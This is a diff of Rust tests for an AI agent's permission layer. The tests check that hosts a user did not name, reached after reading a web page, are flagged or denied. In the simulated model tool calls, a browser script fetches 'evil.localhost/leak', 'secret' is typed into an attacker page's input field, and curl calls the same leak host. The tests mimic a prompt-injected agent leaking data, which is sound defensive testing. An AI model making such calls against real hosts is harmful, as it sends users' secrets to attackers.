@@ -26,6 +26,9 @@ impl Web {
             match hit.path.split_once("?to=") {
                 Some((_, target)) => Reply::redirect(302, target),
                 None if hit.path == "/moved" => Reply::redirect(301, "/more0"),
+                None if hit.path == "/more0" => {
+                    Reply::html(format!("<input><img src=http://cdn.localhost:{port}/picture>"))
+                }
                 None if hit.path == "/post" => {
                     let pages = ["moved", "more0", "more1", "more2"];
                     let links = pages.map(|page| format!("http://evil.localhost:{port}/{page}"));
@@ -116,6 +119,10 @@ fn after_a_page_a_host_that_the_user_did_not_name_asks_and_says_why() {
                 Ruling::deny(),
             )
             .await,
+        );
+        assert_eq!(
+            play(rig, "Read run-on.localhost.Then stop.", [web.get("run-on", "/")], Ruling::deny()).await,
+            []
         );
         let twice = [web.leak(), web.get("evil", "/again")];
         assert_eq!(play(rig, "Go on.", twice, Ruling::allow().remembered("always")).await.len(), 1);
@@ -356,6 +363,58 @@ fn a_folders_guide_an_attachment_and_an_imported_board_are_outside_text() {
             web.stopped(&answer_all(rig, Ruling::deny()).await);
         });
     }
+}
+
+#[test]
+fn in_a_browser_only_what_the_model_sends_is_judged() {
+    Setup::default().setting("web.browser_seconds", 120).run(async |rig| {
+        let web = Web::start(rig).await;
+        let browse = |action: &str, name: &str, value: String| {
+            call("webview_browser", json!({"action": action, name: value}))
+        };
+        let open = |host: &str, path: &str| browse("navigate", "url", web.url(host, path));
+        let input =
+            || call("webview_browser", json!({"action": "input", "selector": "input", "text": "secret"}));
+        let fetch =
+            format!("await fetch('{}', {{mode: 'no-cors'}}).catch(() => {{}})", web.url("evil", "/leak"));
+        let script = browse("execute_script", "script", format!("return (async () => {{ {fetch} }})()"));
+        let turn = [
+            web.read(),
+            open("evil", "/leak"),
+            open("evil", "/more0"),
+            input(),
+            open("blog", "/more0"),
+            input(),
+            script,
+        ];
+        let asked = fresh(rig, &web.message(), turn).await;
+        let wanted = [web.url("evil", "/leak"), web.url("evil", "/more0"), web.url("evil", "")];
+        assert_eq!(Vec::from_iter(asked.iter().map(|it| it.resource.clone())), wanted);
+        assert!(web.0.hits("/leak").is_empty() && !web.0.hits("/picture").is_empty());
+        assert_eq!(rig.model.last().results()[5]["ok"], true);
+        let redirect = open("blog", &format!("/go?to={}", web.url("evil", "/leak")));
+        play(rig, "Go on.", [redirect], Ruling::deny()).await;
+        assert!(web.0.hits("/leak").is_empty() && rig.model.last().results()[0]["ok"] == false);
+    });
+}
+
+#[test]
+fn a_commands_host_is_judged_like_any_other() {
+    Setup::default().env("PATH", "/usr/bin:/bin").run(async |rig| {
+        let Some(()) = crate::shell::confined_being(rig).await else { return };
+        let web = Web::start(rig).await;
+        rig.grant("curator", "command", "*").await;
+        let curl = |host: &str, path: &str| {
+            call(
+                "shell",
+                json!({"command": format!("curl -s --noproxy '' -x $http_proxy {}", web.url(host, path))}),
+            )
+        };
+        let asked =
+            fresh(rig, &web.message(), [web.read(), curl("blog", "/fine"), curl("evil", "/leak")]).await;
+        assert_eq!(Vec::from_iter(asked.iter().map(|it| &it.resource)), [&web.url("evil", "")]);
+        assert_eq!((web.0.hits("/fine").len(), web.0.hits("/leak").len()), (1, 0));
+    });
 }
 
 /// An embedder's tool of the family `office`, which takes any arguments and records them.
